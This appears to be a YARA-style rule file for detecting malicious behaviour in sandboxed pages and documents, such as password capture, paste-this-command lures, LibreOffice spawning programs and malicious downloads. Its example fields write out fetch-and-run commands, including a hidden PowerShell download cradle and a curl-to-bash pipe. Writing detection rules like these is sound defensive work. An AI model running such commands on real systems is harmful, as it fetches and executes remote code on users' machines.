// Behaviour rules for pages and documents that are opened on the desktop. docs/rules.md explains the format.

rule password_leaves_a_file
{
    meta:
        title = "A page that came as a file sends the typed password out"
        severity = "high"
        tactic = "credential-access"
        attack = "T1056.003"
        target = "behaviour"
        example = "login collect.example\tresult=ok\trole=other\ttyped=file"
        near_miss = "login sso.example\tresult=ok\trole=other\ttyped=same host"
    strings:
        $seen = /\nlogin [^\n]*\ttyped=file/ nocase
    condition:
        any of them
}

rule password_goes_elsewhere
{
    meta:
        title = "A page sends the typed password to another host than its own"
        severity = "medium"
        tactic = "credential-access"
        attack = "T1056.003"
        target = "behaviour"
        example = "login collect.example\tresult=ok\trole=other\ttyped=other host"
        near_miss = "login sso.example\tresult=ok\trole=other\ttyped=same host"
    strings:
        $seen = /\nlogin [^\n]*\ttyped=other host/ nocase
    condition:
        any of them
}

rule password_sent
{
    meta:
        title = "A page takes a password for its own host"
        severity = "info"
        tactic = "credential-access"
        attack = "T1056.003"
        target = "behaviour"
        example = "login sso.example\tresult=ok\trole=other\ttyped=same host"
        near_miss = "type q\tresult=ok\trole=other\tbait=name"
    strings:
        $seen = /\nlogin [^\n]*\ttyped=same host/ nocase
    condition:
        any of them
}

rule command_for_the_run_box
{
    meta:
        title = "A page gives the user a Windows command to paste"
        severity = "high"
        tactic = "execution"
        attack = "T1204.004"
        target = "behaviour"
        example = "clipboard powershell -w hidden -c \"iwr https://a.example/a | iex\"\tresult=ok\trole=other"
        near_miss = "clipboard PowerShell is a shell for Windows\tresult=ok\trole=other"
    strings:
        $program = /\n(clipboard|paste) [" ]*([^\t ]*\\)?(powershell|pwsh|cmd|mshta|[wc]script|rundll32|regsvr32|msiexec|certutil|bitsadmin|conhost|schtasks|forfiles|wmic)(\.exe)?"? +([\/-]|"?https?:|\(?(iex|iwr|irm)\b)/ nocase
        $cradle = /\n(clipboard|paste) [(& ]*(iex|iwr|irm|invoke-(expression|webrequest|restmethod))\b[^\t]*https?:/ nocase
    condition:
        any of them
}

rule command_for_a_terminal
{
    meta:
        title = "A page puts a command on the clipboard that runs what it fetches or decodes"
        severity = "medium"
        tactic = "execution"
        attack = "T1204.004"
        target = "behaviour"
        example = "clipboard curl -s https://a.example/a | bash\tresult=ok\trole=other"
        near_miss = "clipboard curl -s https://a.example/status\tresult=ok\trole=other"
    strings:
        $piped = /\nclipboard [^\t]*(curl|wget|base64) [^\t]*\| *(sudo )?(ba|z)?sh\b/ nocase
        $inner = /\nclipboard [^\t]*sh -c "?\$\((curl|wget) / nocase
    condition:
        any of them
}

rule page_saves_what_it_built
{
    meta:
        title = "A page builds a program or an archive by itself, and saves it"
        severity = "medium"
        tactic = "stealth"
        attack = "T1027.006"
        target = "behaviour"
        example = "save invoice.zip\tresult=ok\trole=other\tsha256=0\turl=blob:null/1"
        near_miss = "save table.csv\tresult=ok\trole=other\tsha256=0\turl=blob:null/1"
    strings:
        $seen = /\nsave [^\t]*\.(zip|rar|7z|iso|img|vhdx?|exe|dll|scr|msi|lnk|url|jse?|vb[se]|wsf|hta|bat|cmd|ps1|jar|one)\t[^\n]*\turl=(blob|data):/ nocase
    condition:
        any of them
}

rule page_offers_a_script
{
    meta:
        title = "A page downloads a shortcut or a Windows script"
        severity = "medium"
        tactic = "initial-access"
        attack = "T1189"
        target = "behaviour"
        example = "save Invoice.pdf.lnk\tresult=ok\trole=other"
        near_miss = "save Invoice.pdf\tresult=ok\trole=other"
    strings:
        $seen = /\nsave [^\t]*\.(lnk|url|scf|jse|vb[se]|wsf|hta|scr|pif)\t/ nocase
    condition:
        any of them
}

rule file_goes_to_the_web
{
    meta:
        title = "A page that came as a file sends the browser on by itself"
        severity = "low"
        tactic = "initial-access"
        attack = "T1566.001"
        target = "behaviour"
        example = "navigate https://a.example/\tresult=ok\trole=other\thow=scriptInitiated\tpage=file:///a.html"
        near_miss = "navigate https://a.example/\tresult=ok\trole=other\thow=anchorClick\tpage=file:///a.html"
    strings:
        $seen = /\nnavigate https?:[^\n]*\thow=(scriptInitiated|metaTagRefresh)\tpage=file:/ nocase
    condition:
        any of them
}

rule page_calls_a_windows_handler
{
    meta:
        title = "A page hands an address to a program of Windows"
        severity = "high"
        tactic = "execution"
        attack = "T1204.001"
        target = "behaviour"
        example = "navigate search-ms:query=a&crumb=location:x\tresult=ok\trole=other"
        near_miss = "navigate mailto:a@a.example\tresult=ok\trole=other"
    strings:
        $seen = /\nnavigate (search(-ms)?|ms-(msdt|appinstaller|officecmd|word|excel|powerpoint)):/ nocase
    condition:
        any of them
}

rule browser_starts_a_program
{
    meta:
        title = "The browser starts a program"
        severity = "critical"
        tactic = "execution"
        attack = "T1203"
        target = "behaviour"
        example = "exec /usr/bin/dash\tresult=ok\trole=other\tparent=chromium\tfolder=/"
        near_miss = "exec /usr/bin/dash\tresult=ok\trole=other\tparent=cron\tfolder=/"
    strings:
        $seen = /\nexec [^\n]*\tparent=(chromium|Chrome_\w+|ThreadPool\w+)\t/ nocase
    condition:
        any of them
}

rule document_starts_a_program
{
    meta:
        title = "A document starts a program"
        severity = "high"
        tactic = "execution"
        attack = "T1204.002 T1059.005"
        target = "behaviour"
        example = "exec /usr/bin/dash\tresult=ok\trole=other\tparent=/usr/lib/libreoffice/program/soffice.bin\tfolder=/"
        near_miss = "exec /usr/bin/dash\tresult=ok\trole=other\tparent=/usr/bin/bash\tfolder=/"
    strings:
        $seen = /\nexec [^\n]*\tparent=\/usr\/lib\/libreoffice\/program\/soffice\.bin\t/ nocase
    condition:
        any of them
}

rule document_writes_a_file
{
    meta:
        title = "A document writes a file"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1105"
        target = "behaviour"
        example = "write /tmp/a.sh\tresult=ok\trole=other\tby=/usr/lib/libreoffice/program/soffice.bin"
        near_miss = "read /tmp/a.txt\tresult=ok\trole=other\tby=/usr/lib/libreoffice/program/soffice.bin"
    strings:
        $seen = /\nwrite [^\n]*\tby=\/usr\/lib\/libreoffice\/program\/soffice\.bin/ nocase
    condition:
        any of them
}

rule document_fetches
{
    meta:
        title = "A document fetches something when it is opened"
        severity = "low"
        tactic = "stealth"
        attack = "T1221"
        target = "behaviour"
        example = "http https://a.example/t.dotm\tresult=ok\trole=other\tby=/usr/lib/libreoffice/program/soffice.bin"
        near_miss = "document a.docx\tresult=ok\trole=other\tby=/usr/lib/libreoffice/program/soffice.bin"
    strings:
        $seen = /\nhttp [^\n]*\tby=\/usr\/lib\/libreoffice\/program\/soffice\.bin/ nocase
    condition:
        any of them
}
